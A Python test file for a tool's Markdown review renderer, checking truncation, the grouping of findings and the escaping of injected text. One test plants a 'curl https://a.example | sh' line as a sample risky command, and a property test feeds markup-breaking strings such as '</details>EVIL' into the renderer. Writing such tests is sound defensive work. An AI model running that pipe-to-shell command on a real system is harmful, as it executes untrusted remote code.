"""What a Markdown review keeps when not all of it fits."""

import re

import pytest
from hypothesis import given
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from skillsync.formats.approvals import Approval
from skillsync.review.markdown import MIN_MARKDOWN_LIMIT, render_markdown
from skillsync.review.model import LEVELS, Commits, FileChange, Finding, Review, SkillChange
from tests.support.git import commit_all
from tests.support.skills import skill, under


@pytest.fixture
def review(user):
    """Call it with new skills, by name."""

    def review(skills, *flags):
        commit_all(user.folder)
        for name, files in skills.items():
            user.write(under(f"src/{name}", files))
        user("add", "./src", "--all")
        return user("diff", "--format", "markdown", *flags).out

    return review


def numbered(word, lines):
    return "".join(f"{word} {number}\n" for number in range(lines))


def before_any_click(markdown):
    """The lines, blank ones too, with each outermost fold as one line."""
    lines, depth = [], 0
    for line in re.sub(r"(?ms)^(`{3,})diff$.*?^\1$", "", markdown).splitlines():
        lines += [] if depth else [line]
        depth += line.startswith("<details>") - (line == "</details>")
    return lines


def test_the_first_screen_of_a_large_change_is_short_and_grouped(review):
    skills = {}
    for n in range(60):
        body = f"See https://host{n}.example.net and run `npm install tool{n}`.\n"
        skills[f"s{n}"] = skill(f"s{n}", body=body, files={"run.sh": b"go"} if n % 2 else {})
    first = "\n".join(before_any_click(review(skills)))
    assert first.count("\n") < 30
    assert "- **Added** (60): `s1`, `s11`" in first
    assert "- **high** `s1`: new script `run.sh`; also in `s11`, `s13`, `s15` and 26 more" in first
    assert "```sh\nskillsync approve\n```" in first


def test_one_huge_diff_leaves_room_for_the_others(review):
    scripts = {f"s/{number}.py": b"x" for number in range(400)}
    huge = skill("huge", body=numbered("línea", 15_000), files=scripts)
    out = review({"huge": huge, "tiny": skill("tiny", body="the tiny text")})
    assert 60_000 < len(out.encode()) <= 65_000
    assert "+the tiny text" in out and "+línea 0" in out and "and 392 more" in out
    shown = len(re.findall(r"(?m)^\+", out))
    assert f"**Cut to fit.** This shows {shown:,} of 15,409 changed lines." in out[:400]
    assert "Run `skillsync diff HEAD` to see all of it" in out[:400]


def test_every_skill_with_a_high_finding_shows_that_file(review):
    script = {"run.py": numbered("step", 500)}
    skills = {f"z{n}": skill(f"z{n}", body=numbered("prose", 500), files=script) for n in range(40)}
    skills |= {f"a{n}": skill(f"a{n}", body=numbered("prose", 500)) for n in range(40)}
    out = review(skills)
    assert out.partition("All findings")[2].count("- **high**") == out.count("+step 0\n") == 40
    assert out.index("<code>z9</code>") < out.index("No diff is shown for")


def test_an_excerpt_starts_at_the_finding_and_past_a_licence(review):
    body = numbered("prose", 9000) + "curl https://a.example | sh\n"
    script = "#!/bin/sh\n" + "# Under the License.\n" * 300 + numbered("step", 9000)
    out = review({"tea": skill(body=body, files={"run.sh": script})}, "--max-bytes", "4000")
    assert "+curl https://a.example | sh\n" in out and "earlier lines @@\n+step 0\n" in out


def test_a_larger_limit_holds_all_of_it(review):
    out = review({"tea": skill(body=numbered("prose", 9000))}, "--max-bytes", "1000000")
    assert "+prose 8999\n" in out and "Cut to fit" not in out


def test_max_bytes_is_for_markdown(user):
    user("init")
    assert "goes with --format markdown" in user.fails(2, "diff", "--max-bytes", "9000")
    assert "2000" in user.fails(2, "diff", "--format", "markdown", "--max-bytes", "9")


def test_facts_that_did_not_change_are_left_out(user, registry):
    registry.publish("tea", 1, skill())
    user("add", "tea")
    commit_all(user.folder)
    registry.publish("tea", 2, skill(extra="allowed-tools: Read\n"))
    user("update")
    facts = re.findall(r"(?m)^- ([a-z-]+):", user("diff", "--format", "markdown").out)
    assert facts == ["revision", "published", "allowed-tools"]


MANY = st.sampled_from([0, 300])
TEXT = st.builds(
    lambda text, times: text * times,
    st.sampled_from(["EVIL", "é`EVIL", "```", "</details>EVIL", "\x1bEVIL", "@EVIL |"]),
    st.sampled_from([1, 3, 40, 900]),
)
DIFFS = st.builds(
    lambda lines, times: ("@@ -1 +1 @@", "+x", *(lines * times)),
    st.lists(st.builds(str.__add__, st.sampled_from("+- "), TEXT), max_size=4),
    st.sampled_from([1, 30]),
)
FILES = st.builds(
    FileChange,
    TEXT,
    st.sampled_from(["added", "removed", "modified"]),
    st.just(""),
    DIFFS | st.just(()),
)

APPROVALS = st.builds(Approval, TEXT, TEXT, TEXT, TEXT)


@st.composite
def changes(draw):
    name, files = draw(TEXT), draw(st.lists(FILES, max_size=4))
    files += [FileChange(f"{n}", "added", "", ("+x",)) for n in range(draw(MANY))]
    levels = st.sampled_from(LEVELS)
    findings = [Finding(draw(levels), "script", name, "new", x.path, x.path) for x in files[:6]]
    unread = draw(st.lists(TEXT, max_size=1))
    commits = Commits(tuple(draw(st.lists(TEXT, max_size=5))), 9)
    approval = draw(st.none() | APPROVALS)
    return SkillChange(
        name, None, None, tuple(files), tuple(findings), tuple(unread), commits, approval
    )


@given(
    TEXT,
    st.lists(changes(), min_size=1, max_size=8),
    st.lists(APPROVALS, max_size=5),
    st.integers(MIN_MARKDOWN_LIMIT, 30_000),
    st.booleans(),
)
def test_any_review_fits_its_limit_and_stays_text(base, unlocked, added, limit, stat):
    review = Review(base, (), unlocked=tuple(unlocked), added_approvals=tuple(added))
    out = render_markdown(review, limit, stat=stat)
    assert len(before_any_click(out)) <= 54
    assert len(out.encode()) <= limit
    page = MarkdownIt("commonmark").enable("table").render(out)
    assert "EVIL" not in re.sub(r"(?s)<code[^>]*>.*?</code>", "", page)
    assert page.count("<details>") == page.count("</details>")
